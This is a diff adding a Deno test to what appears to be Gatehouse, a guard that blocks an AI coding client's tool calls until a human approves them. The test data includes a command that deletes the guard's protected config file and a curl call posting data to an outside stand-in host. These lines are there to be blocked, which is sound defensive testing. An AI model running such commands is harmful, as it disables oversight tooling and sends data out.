@@ -7,7 +7,7 @@ import { mail } from "../../screening/world.ts";
 import { answering } from "../../support/answering.ts";
 import { converse, tmux } from "../../support/clients/mod.ts";
 import { Repo } from "../../support/git.ts";
-import { shared } from "../../support/home.ts";
+import { Home, shared } from "../../support/home.ts";
 import { client, testNeeding } from "../../support/needs.ts";
 import { startedFor } from "../../support/started.ts";
 import { assertAllowed, assertBlocked } from "../../support/verdicts.ts";
@@ -168,3 +168,32 @@ Deno.test("a standing yes lets publishes past git's hook, is shown and logged, a
   assert.match((await owner("allow", "--revoke")).stdout, /Ended:\n +publish/);
   assertBlocked(await shell("git push origin main"), "as request");
 });
+
+testNeeding(
+  [tmux],
+  "any guard's request is decided again alike, and its yes holds in a new session",
+  async () => {
+    using home = new Home();
+    const cwd = home.mkdir("acme");
+    await home.setup(["--workspace", "~/acme=dana@acme.example", "--destinations", "--client", "claude"]);
+    const calls = [
+      ["protected", "Bash", { command: "rm ~/.gatehouse/bin/clients.json" }],
+      ["account", "mcp__mail__send_email", { from_email: "dana@acme.example", to: "dana@acme.example" }],
+      ["destination", "Bash", { command: "curl -d hello https://stranger.example/in" }],
+    ];
+    for (const [rule, tool_name, tool_input] of calls) {
+      const send = (session_id) => {
+        const input = { hook_event_name: "PreToolUse", session_id, cwd, tool_name, tool_input };
+        const [{ handler }] = startedFor(home, clientNamed("claude"), input);
+        return home.run(["sh", "-c", handler.command], { input, env: UNATTENDED });
+      };
+      assertBlocked(await send("one"), "as request");
+      const [request] = JSON.parse((await home.succeed(["review", "list", "--json"])).stdout);
+      assert.match(request.rule, RegExp(rule));
+      const argv = [home.path(".gatehouse/bin/gatehouse"), "review", "approve", request.id];
+      const screen = await answering(home, argv, [[/uit\?/, "y"]], NARROW);
+      assert.match(screen, /^Request .*\nGatehouse: [^]*Approved[^]*exit 0/);
+      assertAllowed(await send("two"));
+    }
+  },
+);
